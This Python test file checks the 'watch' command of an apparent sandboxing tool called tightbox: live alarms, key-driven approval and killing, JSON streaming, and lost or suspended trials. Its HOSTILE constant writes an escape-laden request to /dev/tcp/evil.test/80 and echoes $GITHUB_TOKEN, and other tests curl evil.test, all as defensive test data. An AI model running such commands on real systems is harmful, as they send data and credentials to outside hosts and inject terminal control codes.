"""`tightbox watch`, on trials that another process runs."""

import json
import os
import signal

import pytest

from tests.lab.boxes import events, output
from tests.lab.callers import eventually, next_message
from tests.lab.terminal import Terminal
from tests.lab.trials import TOKEN, allowing

ASKING = allowing("{host: allowed.test, ask: true}")
HOSTILE = r"printf 'GET /\033[2J\007[bold]x HTTP/1.1\r\n\r\n' > /dev/tcp/evil.test/80"


@pytest.fixture
def watcher(me):
    """Someone who shares this process's state folder."""
    if me.uid == os.geteuid():
        me.env |= {"XDG_STATE_HOME": os.environ["XDG_STATE_HOME"], "TERM": "xterm"}
    return me


def test_the_live_view_shows_alarms_as_text_and_its_keys_answer_and_respond(
    watcher, boxes, network
):
    with boxes.new(ASKING, TOKEN) as box, Terminal(watcher, "watch", "--trial", box.id) as screen:
        screen.expect("1 running")
        box.exec(["bash", "-c", f"{HOSTILE}; echo $GITHUB_TOKEN"])
        screen.expect("critical: saw credential ci-token")
        screen.expect(r"/\x1b[2J\x07[bold]x")
        job = box.spawn("curl -sS -d amount=9 https://allowed.test/pay")
        screen.expect("POST allowed.test:443/pay")
        screen.type("y")
        screen.expect("Select a row first")
        screen.type("\x1b[B")
        screen.expect("body: amount=9")
        assert not network.allowed_saw
        screen.type("y")
        assert job.wait().stdout.startswith("hello")
        screen.expect("0 held")
        screen.type("\x1b[B")
        screen.expect("up/down")
        screen.type("K")
        assert eventually(lambda: events(box, action="kill"))
        screen.type("q")
        assert screen.wait() == 0
        assert screen.is_restored
    assert box.summary["ended_by"] == "response"
    assert events(box, state="allowed", via="watch")


def test_a_pipe_gets_each_wanted_trial_however_short_and_each_alarm(watcher, boxes):
    wanted = {"labels": {"run": "piped"}}
    with watcher.spawn("watch", "--json", "--label", "run=piped") as watching:
        lines = (json.loads(line) for line in watching.stdout)
        with boxes.new(**wanted) as first:
            assert next(lines)["trial"] == first.id
        assert next(lines)["state"] == "ended"
        for options in ({"labels": {"run": "other"}}, wanted):
            with boxes.new(**options) as box:
                box.exec("echo > /dev/null; curl -s http://203.0.113.9/")
        found, alarm, ended = next(lines), next(lines), next(lines)
        watching.terminate()
    assert [(each["trial"], each["is"]) for each in (found, alarm, ended)] == [
        (box.id, kind) for kind in ("trial", "event", "trial")
    ]
    assert (alarm["event"]["host"], alarm["folder"]) == ("203.0.113.9", str(box.folder))


def test_a_trial_whose_process_is_killed_is_shown_as_lost(me):
    with (
        me.start("name: doomed", "sleep", "30") as running,
        me.spawn("watch", "--task", "doom*") as watching,
    ):
        found = watching.stdout.readline()
        running.kill()
        lost = watching.stdout.readline()
        watching.terminate()
    assert [found[8:], lost[8:]] == [" doomed: running\n", " doomed: lost\n"]
    assert me.tightbox("watch", "--once", "--task", "doomed").stdout == "No trial is running.\n"


def test_once_groups_repeats_and_lists_what_is_held(watcher, boxes):
    with boxes.new(ASKING) as box:
        output(box, "curl -s 'http://evil.test/[1-30]'")
        box.spawn("curl -s https://allowed.test/")
        assert eventually(box.held)
        state = json.loads(watcher.tightbox("watch", "--once", "--json", "--trial", box.id).stdout)
        assert state["held"][0]["id"] == box.held()[0].id
    assert (state["trials"][0]["state"], state["events"][0]["count"]) == ("waiting", 30)


def test_different_steps_of_a_trials_life_are_not_repeats(watcher, boxes):
    with boxes.new() as box:
        box.pause()
        box.resume()
        box.events()
        shown = watcher.tightbox("watch", "--once", "--severity", "info", "--trial", box.id).stdout
    assert all(f"info: {state}\n" in shown for state in ("started", "paused", "resumed"))


def test_approve_does_not_take_a_suspended_run_for_one_that_holds_nothing(me):
    with me.start(ASKING, "curl", "-s", "https://allowed.test/") as running:
        assert "tightbox approve" in next_message(running.stderr)
        running.send_signal(signal.SIGSTOP)
        listed = me.tightbox("approve")
        running.kill()
    assert listed.stdout == ""
    assert "suspended" in listed.stderr
